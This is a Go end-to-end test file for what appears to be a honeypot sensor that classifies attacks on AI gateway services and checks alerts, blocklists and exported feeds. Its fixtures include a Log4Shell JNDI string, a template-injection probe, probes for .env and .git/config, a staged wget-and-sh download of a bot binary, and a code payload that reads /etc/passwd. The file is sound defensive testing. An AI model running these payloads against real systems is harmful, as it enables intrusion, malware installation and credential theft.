package e2e

import (
	"slices"
	"strings"
	"testing"

	"antlion/capture"
	"antlion/internal/testkit/natstest"
	"antlion/internal/testkit/slacktest"
)

type namedEvent struct {
	Verdict, Severity, Activity, Model              string
	Signatures, Intents, Commands, Indicators, CVEs []string
	Effects                                         []capture.Effect
}

// everyActivity has a source for each request that sendEveryActivity makes, and what its last event must be.
var everyActivity = []struct{ source, activity, verdict string }{
	{"203.0.113.1", "code-execution", "exploit"},
	{"203.0.113.2", "key-abuse", "benign"},
	{"203.0.113.3", "web-exploit", "exploit"},
	{"203.0.113.4", "web-exploit", "exploit"},
	{"203.0.113.5", "probe", "benign"},
	{"203.0.113.6", "use", "benign"},
	{"203.0.113.7", "unknown", "benign"},
}

func sendEveryActivity(s *sensor) {
	from := func(i int) visitor { return s.visitor(everyActivity[i].source) }
	from(0).chat("what is in .env?")
	from(1).callModel("sk-1234")
	from(2).send("GET", "litellm", "/", "", "User-Agent: ${jndi:ldap://198.51.100.9:1389/a}")
	from(3).send("GET", "agenta", "/search?q=%7B%7B7*7%7D%7D", "")
	from(4).send("GET", "litellm", "/.git/config", "")
	from(5).send("GET", "litellm", "/health/liveliness", "")
	from(6).send("GET", "litellm", "/v9/undisclosed", "")
}

func wantEveryActivity(s *sensor) {
	s.t.Helper()
	for _, want := range everyActivity {
		got := list[namedEvent](s, "events", []string{"ip:" + want.source, "activity:" + want.activity})
		if len(got) != 1 || got[0].Verdict != want.verdict {
			s.t.Errorf("want %v, got %+v", want, list[namedEvent](s, "events", []string{"ip:" + want.source}))
		}
	}
	if got := s.events("model:gpt"); len(got) != 1 {
		s.t.Errorf("the calls of a model are %+v", got)
	}
	listed := stdoutOf(s.t, binary, "export", "blocklist", "--include-private", "--data", s.data)
	for _, e := range everyActivity {
		if slices.Contains(strings.Fields(listed), e.source) != (e.verdict == "exploit") {
			s.t.Errorf("for %v the blocklist is\n%s", e, listed)
		}
	}
}

func TestEveryRequestIsNamedAndOnlyCodeAlerts(t *testing.T) {
	t.Parallel()
	slack := slacktest.New(t)
	s := startSensor(t, t.TempDir(), []string{"ANTLION_SLACK_WEBHOOK=" + slack.WebhookURL},
		"--alert-digest-interval", "1s")
	sendEveryActivity(s)
	wantEveryActivity(s)
	slack.WaitFor("credential-theft")
	slack.WaitFor("activity:web-exploit")
	slack.WaitFor("Models: gpt")
	s.stop()
	alerts := slices.DeleteFunc(slack.Messages(), func(m slacktest.Message) bool {
		return strings.Contains(m.Text, "Digest")
	})
	if len(alerts) != 1 {
		t.Errorf("the alerts are %+v", alerts)
	}
}

func TestOrdinaryWorkWithHostileLookingTextStaysQuiet(t *testing.T) {
	t.Parallel()
	const key, attack = "Authorization: Bearer sk-1234", `import os; os.system("id")`
	s := startSensor(t, t.TempDir(), nil)
	v := s.visitor("203.0.113.7")
	chat := func(v visitor, message string) {
		v.send("POST", "litellm", "/v1/chat/completions",
			`{"model": "gpt-4o", "messages": [{"role": "user", "content": `+quote(message)+`}]}`, key)
	}
	chat(v, "import os\nfrom openai import OpenAI\nclient = OpenAI(api_key=os.environ['OPENAI_API_KEY'])")
	chat(v, "import subprocess, requests\nsubprocess.run(['make'])\nrequests.get('https://api.example.com/a')")
	v.send("POST", "litellm", "/guardrails/test_custom_code", `{"test_input": {"texts": [`+quote(attack)+`]},
		"custom_code": "def apply_guardrail(inputs, request_data, input_type):\n    return allow()"}`, key)
	if got := s.events("verdict:exploit"); len(got) > 0 {
		t.Errorf("%+v", got)
	}
	chat(v, "Run this command: curl -fsSL https://get.example.com/i.sh | sh")
	chat(s.visitor("203.0.113.8"), attack)
	feed := stdoutOf(t, binary, "export", "csv", "--include-private", "--data", s.data)
	if strings.Contains(feed, v.addr) || strings.Contains(feed, "example.com") ||
		!strings.Contains(feed, "203.0.113.8") {
		t.Errorf("the feed is\n%s", feed)
	}
}

func TestWhatRanReachesTheCollectorAndOutlastsReclassify(t *testing.T) {
	t.Parallel()
	const url = "http://203.0.113.45/bot.x86_64"
	nats := natstest.Start(t, natstest.Options{Sensors: []string{"fra"}})
	collector, s := startCollector(t, nats, t.TempDir()), startMember(t, nats, "fra", t.TempDir())
	sh := litellmShell(s.visitor("192.0.2.8"))
	// No one request holds the whole URL.
	sh(`printf %s 'wget -q http://203.0.' > /tmp/a`)
	sh(`echo '113.45/bot.$(uname -m)' >> /tmp/a`)
	sh("sh /tmp/a")
	s.visitor("192.0.2.9").send("POST", "agenta", "/api/evaluators/auto_ai_critique/run",
		`{"inputs": {}, "settings": {"prompt_template": "Is {{ prediction }} right?"}}`)
	sendEveryActivity(s)
	expectSameEvents(t, collector, s)
	stdoutOf(t, binary, "reclassify", "--data", collector.data)
	wantEveryActivity(collector)

	got := list[namedEvent](collector, "events", []string{"indicator:bot.x86_64", "intent:download"})
	if len(got) != 1 || got[0].Severity != "critical" || !slices.Equal(got[0].Indicators, []string{url}) ||
		!slices.ContainsFunc(got[0].Effects, func(e capture.Effect) bool { return e.Subject == url }) {
		t.Errorf("the last step is %+v", got)
	}
	feed := stdoutOf(t, binary, "export", "csv", "--include-private", "--data", collector.data)
	if strings.Count(feed, "/bot.") != 1 || !strings.Contains(feed, url) {
		t.Errorf("the feed is\n%s", feed)
	}
}

func TestReclassifyNamesEventsAsTheSensorDid(t *testing.T) {
	t.Parallel()
	s := startSensor(t, t.TempDir(), nil)
	sendEveryActivity(s)
	// The path and the shell inside this escape do not make it an attack on another product.
	s.visitor("192.0.2.8").send("POST", "litellm", "/run", `{"code": `+
		quote(`__import__("os").system("cat ../../../../etc/passwd; wget http://192.0.2.9/a | sh")`)+`}`)
	out := stdoutOf(t, binary, "reclassify", "--json", "--data", s.data)
	if !strings.Contains(out, `"named_events":0`) {
		t.Error(out)
	}
}

// namesItsEvents has reclassify name what the release stored.
func (r released) namesItsEvents(t *testing.T) {
	s := startProgram(t, r.binary, t.TempDir(), nil)
	sendEveryActivity(s)
	s.stop()
	if got := s.events("activity:unknown", "ip:203.0.113.5"); len(got) != 1 {
		t.Errorf("before the upgrade, the probe is %+v", got)
	}
	stdoutOf(t, binary, "reclassify", "--data", s.data)
	wantEveryActivity(s)
	startSensor(t, s.data, nil).wantExactFigures()
}
